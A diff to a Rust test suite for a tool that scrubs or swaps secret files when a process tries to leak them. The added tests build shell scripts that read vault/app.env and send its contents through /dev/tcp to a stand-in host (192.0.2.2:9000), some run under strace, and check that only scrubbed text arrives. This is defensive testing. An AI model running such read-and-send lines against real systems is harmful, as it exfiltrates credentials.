@@ -10,6 +10,7 @@ pub fn trials() -> Vec<Trial> {
         the_strictest_policy_decides,
         a_file_never_gets_the_shadow_for_the_secret,
         no_tool_puts_the_shadow_in_the_secrets_place,
+        a_shadow_locks_only_the_files_that_are_older,
     ]
 }
 
@@ -92,10 +93,13 @@ fn a_swap_at_the_read_never_shows_the_secret() {
     for copy in ["by-cat", "by-cp"] {
         assert!(!is_labelled(copy) && holds(copy, SCRUBBED), "{copy}");
     }
-    // One that cannot be held gets the secret, and is tainted.
+    // One that cannot be held is refused the read, and stays clean.
     let events = Events::from_now();
     assert_eq!(text_that_arrives("strace -o /dev/null SEND < vault/app.env"), "");
     assert_eq!(obstacles(&events), ["debugger"]);
+    let script = "strace -o /dev/null bash -c \
+                  'read line < vault/app.env; echo \"[$line]\" > /dev/tcp/192.0.2.2/9000'";
+    assert_eq!(text_that_arrives(script), "[]\n");
 }
 
 fn the_strictest_policy_decides() {
@@ -164,5 +168,30 @@ fn no_tool_puts_the_shadow_in_the_secrets_place() {
     keep("");
     for (number, tool) in tools.iter().enumerate() {
         assert!(can(ROOT, &format!("grep -q USER=marker vault/{number}.env")), "{tool}");
+    }
+}
+
+/// A shell goes on working after a remedy, and so does all that it starts.
+fn a_shadow_locks_only_the_files_that_are_older() {
+    settings();
+    let leak =
+        |path: &str| format!("read -N 8 text < {path}; echo $text > /dev/tcp/192.0.2.2/9000");
+    for remedy in ["scrub", "swap"] {
+        keep_with_twins(&format!("on_leak = '{remedy}'"));
+        must("cp vault/app.env older; rm -f done");
+        let script = format!(
+            "bash -c '{}; rm older; rm vault/app.env
+             cp vault/app.env gone && rm gone &&
+             {{ cat vault/app.env; echo more; }} > newer && mv newer done'",
+            leak("vault/app.env")
+        );
+        assert_eq!(text_that_arrives(&script), "USER=xxx\n", "{remedy}");
+        assert!(exists("older") && exists("vault/app.env") && !exists("gone"), "{remedy}");
+        assert!(can(ROOT, "grep -q hunter2 done && grep -q more done"), "{remedy}");
+
+        // It has had this one's shadow by the time that it goes to remove it.
+        let script = format!("bash -c 'cp vault/app.env read; {}; rm read'", leak("read"));
+        assert_eq!(text_that_arrives(&script), "xxxxxxxx\n", "{remedy}");
+        assert!(exists("read"), "{remedy}");
     }
 }
